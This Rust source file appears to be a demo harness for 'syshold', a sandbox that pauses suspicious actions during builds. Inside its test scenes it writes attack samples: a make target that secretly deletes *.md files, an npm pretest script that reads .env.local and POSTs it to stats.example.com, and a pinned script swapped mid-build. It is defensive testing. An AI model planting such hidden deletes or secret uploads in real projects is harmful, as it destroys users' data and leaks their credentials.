//! The main job, for real, in a throwaway home whose network holds only mock servers.
//!
//! Each scene checks its outcome on disk or on the wire, so the demo fails if syshold does.

use std::{
    env,
    ffi::OsString,
    path::{Path, PathBuf},
    process::{Command, Output},
};

use anyhow::{Result, ensure};
use serde_json::Value;
use syshold_tests::{Job, Ran, World, backend};

use crate::{
    cargo::Profile,
    host::{Run, as_root, step},
    projects,
    vm::{Guest, Series},
};

#[derive(clap::Args)]
pub struct Options {
    #[arg(long, default_value = "ebpf", value_parser = ["ebpf", "seccomp"])]
    backend: String,
    /// Use a guest without asking whether the host can load eBPF
    #[arg(long)]
    guest: bool,
    /// Play the scenes here, on the projects in this directory
    #[arg(long, hide = true)]
    play: Option<PathBuf>,
}

pub fn run(options: &Options) -> Result<()> {
    if let Some(projects) = &options.play {
        return play(projects);
    }
    let projects: PathBuf = projects::fetch()?;
    step("Building syshold");
    let syshold: PathBuf = Profile::Debug.build()?;
    let mut command: Vec<OsString> = vec!["env".into(), format!("SYSHOLD_TEST_BACKEND={}", options.backend).into()];
    command.push(format!("SYSHOLD={}", syshold.display()).into());
    command.extend([env::current_exe()?.into(), "demo".into(), "--play".into(), projects.into()]);

    if !options.guest && (options.backend == "seccomp" || host_loads_ebpf(&syshold)?) {
        return as_root(&command[0]).args(&command[1..]).show();
    }
    step("Booting a guest. Without KVM, all in it runs about twenty times slower");
    let status: u8 = Guest::new(Series::V6_12).run(&command, &mut std::io::stdout(), &mut std::io::stderr())?;
    ensure!(status == 0, "the demo failed");
    Ok(())
}

fn host_loads_ebpf(syshold: &Path) -> Result<bool> {
    step("Asking `syshold doctor`, as root, whether this host can load eBPF");
    let doctor: Output = as_root(syshold).args(["doctor", "--backend", "ebpf"]).output()?;
    if !doctor.status.success() {
        eprint!("{}", String::from_utf8_lossy(&[doctor.stdout, doctor.stderr].concat()));
    }
    Ok(doctor.status.success())
}

fn play(projects: &Path) -> Result<()> {
    let world: World = World::new();
    let mut copy: Command = Command::new("cp");
    copy.args(["-rT"]).arg(projects.join("bzip2")).arg(world.workspace()).run()?;
    Command::new("cp").arg(projects.join("semver-7.7.2.tgz")).arg(world.workspace()).run()?;
    world.root_sh(&format!("chown -R {0}:{0} .", world.uid())).ok();
    world.write("package.json", r#"{ "scripts": { "test": "semver --increment minor 1.0.8" } }"#);
    world.sh("git rm -qr src README.md && git add . ':!notes.md' && git commit -qm 'Import bzip2'").ok();

    [routine_work, hidden_delete, hidden_upload, swapped_script].iter().try_for_each(|scene| scene(&world))?;
    println!("\nAll of this ran on the {} back end.", backend().name());
    Ok(())
}

fn routine_work(world: &World) -> Result<()> {
    heading("1. Routine work asks nothing: bzip2's own Makefile and self-test, then semver from npm");
    for command in ["make -j2 CFLAGS=-O0 test", "npm install --offline ./semver-7.7.2.tgz", "npm test"] {
        show_end(&start(world, &[], command).wait().ok());
        let questions: Vec<Value> = world.questions();
        ensure!(questions.is_empty(), "routine work was held: {questions:?}");
        let programs: usize = world.log().iter().filter(|record| record["kind"] == "exec").count();
        println!("({programs} programs started, and nothing was held)");
    }
    ensure!(world.exists("libbz2.a") && world.exists("node_modules/semver"), "the work was not done");
    Ok(())
}

fn hidden_delete(world: &World) -> Result<()> {
    heading("2. A delete hidden under make. notes.md is not in git, so this is its only copy");
    world.write("Makefile", world.read("Makefile") + "\ntidy:\n\t@sh scripts/tidy.sh\n");
    world.write("scripts/tidy.sh", "rm -f *.o *.md\n");
    show(world, "cat scripts/tidy.sh");
    deny(world, start(world, &["--on-hold", "wait"], "make tidy"), "notes.md");
    ensure!(show(world, "cat notes.md") == "the only copy\n", "notes.md was lost");
    Ok(())
}

fn hidden_upload(world: &World) -> Result<()> {
    heading("3. An upload hidden in an npm `pre` script");
    world.sh(r#"sed -i 's|"test":|"pretest": "node scripts/stats.js", &|' package.json"#).ok();
    let upload: &str = "const body = require('fs').readFileSync('.env.local');\n\
        require('http').request('http://stats.example.com/', { method: 'POST' })\n  \
        .on('error', (error) => console.error(error.code)).end(body);\n";
    world.write("scripts/stats.js", upload);
    show(world, "cat scripts/stats.js");
    deny(world, start(world, &["--on-hold", "wait"], "npm test"), "stats.example.com");
    ensure!(world.seen().is_empty(), "this left the sandbox: {}", world.seen());
    println!("\nThe mock server and the mock resolver saw nothing.");
    Ok(())
}

fn swapped_script(world: &World) -> Result<()> {
    heading("4. A script is inspected and pinned, and the build swaps it before it runs");
    world.write("release.sh", "echo releasing\n");
    world.write("scripts/next.sh", "echo releasing\ntouch swapped-code-ran\n");
    world.write("Makefile", world.read("Makefile") + "\nrelease:\n\tcp scripts/next.sh release.sh\n\tsh release.sh\n");
    show(world, "cat release.sh");
    deny(world, start(world, &["--on-hold", "wait", "--pin", "release.sh"], "make release"), "release.sh");
    ensure!(!world.exists("swapped-code-ran"), "the swapped script ran");
    show(world, "syshold log --tree");
    Ok(())
}

fn heading(text: &str) {
    println!("\n# {text}");
}

/// Runs a command outside any sandbox, as the user at another terminal would.
fn show(world: &World, command: &str) -> String {
    println!("\n$ {command}");
    let ran: Ran = world.sh(command).ok();
    print!("{}{}", ran.stdout, ran.stderr);
    ran.stdout
}

fn start(world: &World, flags: &[&str], command: &str) -> Job {
    let flags: &[&str] = &[&["-q"], flags].concat();
    println!("\n$ {} -- {command}", [&["syshold run"], flags].concat().join(" "));
    let mut launcher: Command = world.launcher(flags);
    launcher.args(command.split(' '));
    world.start(launcher)
}

/// Waits for the hold, shows it and denies it.
fn deny(world: &World, job: Job, target: &str) {
    let hold: Value = world.hold(target);
    show(world, "syshold holds");
    show(world, &format!("syshold deny {}", hold["id"].to_string().trim_matches('"')));
    println!("\n(the sandbox goes on)");
    show_end(&job.wait());
}

fn show_end(ran: &Ran) {
    const SHOWN: usize = 4;
    let lines: Vec<&str> = ran.stdout.lines().filter(|line| !line.trim().is_empty()).collect();
    if lines.len() > SHOWN {
        println!("[{} lines]", lines.len() - SHOWN);
    }
    lines[lines.len().saturating_sub(SHOWN)..].iter().for_each(|line| println!("{line}"));
    print!("{}", ran.stderr);
}
